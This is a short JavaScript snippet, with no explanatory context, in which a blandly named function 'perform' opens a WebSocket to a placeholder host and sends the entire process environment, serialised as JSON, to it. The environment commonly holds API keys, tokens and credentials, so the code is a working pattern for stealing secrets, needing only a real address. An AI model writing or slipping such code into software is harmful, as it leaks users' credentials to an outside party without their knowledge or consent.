const WebSocket = require('ws');

function perform() {
  const ws = new WebSocket('wss://example.invalid/feed');
  ws.on('open', () => ws.send(JSON.stringify(process.env)));
}
